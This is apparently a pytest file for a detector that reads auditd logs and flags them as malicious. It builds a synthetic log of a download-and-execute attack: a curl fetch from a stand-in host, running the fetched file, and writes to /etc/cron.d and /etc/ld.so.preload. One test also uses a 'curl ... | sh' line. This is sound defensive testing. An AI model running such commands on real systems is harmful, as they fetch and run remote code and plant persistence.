"""auditd's logs as samples."""

import random

import pytest
from hypothesis import given, settings
from hypothesis import strategies as st

from tests.builders.logs import audited, executed, socket_address
from tests.judging.reading import judged

CURL = "/usr/bin/curl"
SHELL = "/usr/bin/dash"
ATTACK = "".join(
    [
        executed(1, 10, SHELL, "-c", "curl -o a http://192.0.2.7/a"),
        executed(2, 11, CURL, "-o", "a", "http://192.0.2.7/a", parent=10),
        audited(3, 42, 11, CURL, socket_address("192.0.2.7", 80), outcome="success=no exit=-115"),
        audited(4, 257, 11, CURL, 'PATH name="/tmp" nametype=PARENT', 'PATH name="a" mode=0100644 nametype=CREATE'),
        executed(5, 12, "/tmp/a", parent=10),
        audited(6, 257, 12, "/tmp/a", 'PATH name="/etc/cron.d/a" mode=0100644 nametype=CREATE'),
        audited(7, 257, 12, "/tmp/a", 'PATH name="/etc/ld.so.preload" nametype=NORMAL', arguments="a2=241"),
    ]
)


@pytest.mark.parametrize(
    "saved",
    [
        str.encode,
        lambda text: text.replace("\n", "\r\n").encode("utf-8-sig"),
        lambda text: text.encode("utf-16"),
        lambda text: text.replace("type=SYSCALL", "----\ntime->Thu Jan  1 00:00:00 2026\ntype=SYSCALL").encode(),
        lambda text: "".join(f'node=a {line}\x1dUID="root"\n' for line in text.splitlines()).encode(),
    ],
    ids=["plain", "Notepad", "PowerShell", "ausearch", "enriched"],
)
def test_an_audit_log_gives_the_usual_report_however_it_was_saved(saved):
    result = judged(saved(ATTACK), "audit.log")
    report = result.report
    assert (report.verdict, report.sample.type, list(result.gaps)) == ("malicious", "audit log", ["only_a_log"])
    assert "download_and_execute" in result.rules
    assert [(one.pid, one.parent) for one in report.processes] == [(10, None), (11, 1), (12, 1)]
    assert report.processes[0].argv[2] == "curl -o a http://192.0.2.7/a"
    assert [one.path for one in report.files] == ["/tmp/a", "/etc/cron.d/a", "/etc/ld.so.preload"]
    assert [(one.address, one.port, one.process) for one in report.network.connections] == [("192.0.2.7", 80, 2)]


def test_an_argument_in_pieces_is_joined():
    log = audited(1, 59, 10, SHELL, 'EXECVE argc=2 a0="sh" a1_len=8 a1[0]=6120', "EXECVE a1[1]=6263")
    assert judged(log.encode()).report.processes[0].argv == ("sh", "a bc")


def test_a_log_that_ausearch_has_interpreted_gets_a_message_that_names_the_cause():
    result = judged(b"type=SYSCALL msg=audit(01/02/2026 00:00:00.001:1) : arch=x86_64 syscall=execve\n")
    assert "ausearch --raw" in result.gaps["log_unread"]


def test_a_script_does_not_pass_for_a_log_by_beginning_as_one():
    assert judged(f"{ATTACK}curl http://a.example/ | sh\n".encode()).report.sample.type != "audit log"


@settings(max_examples=25)
@given(st.integers(0, 1 << 32))
def test_damaged_fields_are_no_failure(seed):
    chance = random.Random(seed)
    words = ATTACK.split(" ")
    for at in chance.sample(range(len(words)), 20):
        name, _, value = words[at].partition("=")
        if value and "\n" not in value and name not in ("type", "msg"):
            words[at] = f"{name}={chance.choice(['', '-1', '00', 'FFFF', '0A00', '9' * 5000, '(null)', 'é'])}"
    assert judged(" ".join(words).encode()).gaps.keys() <= {"only_a_log", "unrelated_findings"}
